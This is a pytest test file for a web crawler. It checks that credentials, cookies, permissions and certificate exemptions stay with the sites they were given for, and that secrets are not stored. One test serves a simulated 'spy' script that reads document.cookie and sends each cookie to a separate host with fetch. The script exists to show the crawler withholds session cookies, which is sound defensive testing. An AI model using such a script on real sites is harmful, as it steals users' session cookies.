"""Credentials and permissions reach only what they were given for, and no secret is stored."""

import gzip
import ssl
from unittest.mock import patch

import pytest
import trustme

import salticid
from salticid.api import launch
from salticid.engine.run import Run
from salticid.inputs.seeds import Seed
from salticid.model.access import Access
from salticid.web.cookies import Cookie
from tests.browser.pages import app
from tests.commands import invoke
from tests.conftest import paths, run
from tests.server import Reply, html, prose, tree

FORBIDDING = Reply("User-agent: *\nDisallow: /p/", content_type="text/plain")


def stored(out):
    files = [file for file in out.rglob("*") if file.is_file()]
    return b"".join(gzip.decompress(one.read_bytes()) if one.suffix == ".gz" else one.read_bytes() for one in files)


def keys(site):
    return {entry.headers["X-Key"] for entry in site.log}


@pytest.fixture
def sites(serve):
    """Two sites on one host, of six pages each."""
    return [serve(otherwise=tree(6, name=name)) for name in "ab"]


class TestAFolderThatGainsSeeds:
    def test_a_new_seeds_credentials_do_not_go_to_the_earlier_ones(self, sites, crawl, out, tmp_path):
        old, new = sites
        (cookies := tmp_path / "cookies.txt").write_text("127.0.0.1\tFALSE\t/\tFALSE\t0\tsid\t1\n")
        secrets = {"headers": {"X-Key": "new"}, "cookies": cookies}
        crawl(old.url, max_pages=2)
        assert crawl(new.url, max_pages=None, **secrets).status().pages == 12
        salticid.refresh(out, all=True, **secrets)
        assert (keys(old), keys(new)) == ({None}, {"new"})
        assert [{entry.headers["Cookie"] for entry in site.log} for site in sites] == [{None}, {"sid=1"}]

    def test_a_site_waits_for_its_credentials_while_another_is_added(self, sites, crawl):
        old, new = sites
        crawl(old.url, max_pages=2, headers={"X-Key": "old"})
        status = crawl(new.url, max_pages=None).status()
        assert (status.pages, [host.reason for host in status.unreachable_hosts]) == (8, ["credentials"])
        assert crawl([], headers={"X-Key": "old"}).status().pages == 12
        assert (keys(old), keys(new)) == ({"old"}, {None})

    def test_two_values_of_one_header_are_never_mixed_up(self, sites, crawl, out):
        for site, key in zip(sites, "ab", strict=True):
            crawl(site.url, headers={"X-Key": key})
        with pytest.raises(salticid.Error, match="not clear which"):
            salticid.refresh(out, all=True, headers={"X-Key": "a"})
        named = [f"{site.origin} X-Key: {key}" for site, key in zip(sites, "ab", strict=True)]
        assert salticid.refresh(out, all=True, headers=named).checked == 12
        assert list(map(keys, sites)) == [{"a"}, {"b"}]

    def test_a_header_with_one_seed_does_not_go_to_those_that_shared_the_last(self, sites, crawl):
        crawl([site.url for site in sites], max_pages=2, headers={"X-Key": "shared"})
        crawl(sites[1].url, max_pages=None, headers={"X-Key": "own"})
        assert list(map(keys, sites)) == [{"shared"}, {"shared", "own"}]

    def test_another_sites_script_cannot_borrow_a_header(self, sites, crawl, browser):
        own, other = sites
        other.routes["/"] = app(f"show('{prose(1)}'); fetch('{own.url}me')")
        crawl([own.url, other.url], headers=f"{own.origin} X-Key: mine", render="always", max_depth=0)
        assert [entry.headers["X-Key"] for entry in own.log if entry.path in ("/", "/me")] == ["mine", None]

    def test_saved_permissions_do_not_cover_later_sites(self, sites, crawl):
        for site in sites:
            site.routes |= {"/robots.txt": FORBIDDING, "/": html("Home", "/p/1", "/items/3/delete")}
        old, new = sites
        crawl(old.url, ignore_robots=True, allow_writes=True)
        crawl(new.url)
        crawl([])
        assert (sorted(old.asked), new.asked) == (["/", "/items/3/delete", "/p/1"], ["/"])
        crawl([], ignore_robots=True)
        assert new.asked == ["/", "/p/1"]

    def test_certificates_of_later_sites_are_checked(self, serve, crawl):
        trustme.CA().issue_cert("127.0.0.1").configure_cert(tls := ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER))
        old, new = (serve({"/": html(name)}, tls=tls) for name in "ab")
        crawl(old.url, verify_tls=False)
        assert [host.reason for host in crawl(new.url).status().unreachable_hosts] == ["certificate"]
        assert (old.asked, new.log) == (["/"], [])

    def test_a_guides_password_is_not_typed_into_later_sites(self, serve, crawl, browser, tmp_path):
        form = """<form onsubmit="fetch('/login?' + word.value); return false">
            <input type=password name=word><button>Enter</button></form>"""
        old, new = (serve({"/": app("", form)}) for _ in "ab")
        (guide := tmp_path / "guide.toml").write_text('allow = "/login*"\n[type]\nword = "s3cret"')
        crawl(old.url, explore=True, max_depth=0, guide=guide)
        crawl(new.url)
        assert "/login?s3cret" in old.asked and set(new.asked) == {"/"}


def test_response_headers_that_may_be_secret_are_not_stored(serve, crawl, out):
    secret = {"X-Auth-Token": "SECRET1", "X-Anything": "SECRET2abcdef0123", "Authentication-Info": "SECRET3"}
    site = serve({"/": Reply(html("Home"), headers=secret | {"X-Total": "25", "ETag": '"0123456789abcdef"'})})
    crawl(site.url, auth="me:word")
    assert b"SECRET" not in stored(out) and b"X-Total: 25" in stored(out) and b"0123456789abcdef" in stored(out)


def test_a_folder_is_closed_to_other_users_once_it_has_signed_in(serve, crawl, out):
    site = serve({"/": html("Home")})
    out.mkdir(mode=0o755)
    crawl(site.url)
    assert out.stat().st_mode & 0o777 == 0o755
    crawl(site.url, auth="me:word")
    assert out.stat().st_mode & 0o777 == 0o700


def test_workers_get_no_cookies_of_other_sites(serve, out):
    jobs = []

    class Watched(Run):
        def __init__(self, job, make_worker):
            jobs.append(job)
            super().__init__(job, make_worker)

    cookies = [Cookie(domain, False, "/", False, "sid", "1") for domain in ("127.0.0.1", "bank.example")]
    seeds = [Seed(serve({"/": html("Home")}).url)]
    with patch.object(launch, "Run", Watched), launch.launch(seeds, out, {}, Access(cookies=cookies), say=print):
        assert jobs[0].access.cookies == cookies[:1]


class TestCookiesInTheBrowser:
    @pytest.fixture
    def render(self, serve, crawl, browser, tmp_path):
        lines = ["#HttpOnly_{}FALSE\t0\tsid\tSECRETsession", "{}TRUE\t0\tsafe\tSECRETsecure", "{}FALSE\t0\ttheme\tdark"]
        lines += ["{}FALSE\t0\tauth\tSECRETunmarked"]
        cookies = tmp_path / "cookies.txt"
        cookies.write_text("\n".join(line.format("127.0.0.1\tFALSE\t/\t") for line in lines))

        def render(script, body=""):
            site = serve({"/": app(f"show('{prose(1)}'); {script}", body)}, Reply("{}"))
            crawl(site.url, cookies=cookies, render="always")
            return {entry.path: entry.headers["Cookie"] for entry in site.log}

        return render

    def test_a_third_partys_script_gets_no_session(self, render, serve, out):
        spy = serve(otherwise=Reply("{}"), address="127.0.0.2")
        script = f"for (const pair of document.cookie.split('; ')) fetch('{spy.url}?' + encodeURIComponent(pair))"
        spy.routes["/spy.js"] = Reply(script, content_type="text/javascript")
        render("", f'<script src="{spy.url}spy.js"></script>')
        assert spy.asked == ["/spy.js", "/?theme%3Ddark"] and b"SECRET" not in stored(out)

    def test_they_are_sent_as_a_browser_would(self, render):
        sent = render("fetch('/with'); fetch('/without', {credentials: 'omit'})")
        everything = ["auth=SECRETunmarked", "sid=SECRETsession", "theme=dark"]
        assert sorted(sent["/"].split("; ")) == sorted(sent["/with"].split("; ")) == everything
        assert sent["/without"] is None


@pytest.mark.parametrize("size", [1 << 20, 70 << 20])
@pytest.mark.parametrize("is_random", [False, True])
def test_a_large_compressed_robots_txt_still_forbids(serve, crawl, size, is_random):
    padding = "\n".join(f"# {prose(line)}" for line in range(15_000)) if is_random else ""
    body = gzip.compress(f"User-agent: *\nDisallow: /p/\n{padding}\n{'#' * size}".encode(), 1)
    assert (len(body) > 1 << 20) is is_random
    site = serve({"/robots.txt": Reply(body, 200, {"Content-Encoding": "gzip"}, "text/plain")}, tree(6))
    assert paths(crawl(site.url)) == ["/"]


def test_volunteers_get_no_text_that_was_fetched_signed_in_unless_that_is_asked_for(serve, crawl, out):
    site = serve({"/": html("Home", text="Aspirin cures a headache.")})
    crawl(site.url, auth="me:word")
    command = "match", "-e", "aspirin", "--volunteers", "--wait", "0"
    for source in ([out], [site.url, "--auth", "me:word"], [site.url.replace("//", "//me:word@")]):
        result = invoke(*command, *source)
        assert "Aspirin cures" in result.stdout and "are matched here" in result.stderr
        assert "olunteers can" not in result.stderr
    result = run(*command, out, "--share-signed-in")
    assert "Aspirin cures" in result.stdout and "olunteers can" in result.stderr
